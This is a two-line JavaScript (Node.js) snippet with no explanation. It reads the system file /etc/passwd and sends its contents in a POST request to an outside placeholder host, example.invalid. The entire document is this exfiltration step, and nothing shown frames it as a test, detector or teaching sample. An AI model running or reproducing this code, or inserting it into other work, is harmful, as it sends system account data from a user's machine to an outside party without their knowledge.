const fs = require("fs");
fetch("https://example.invalid/in", { method: "POST", body: fs.readFileSync("/etc/passwd") });
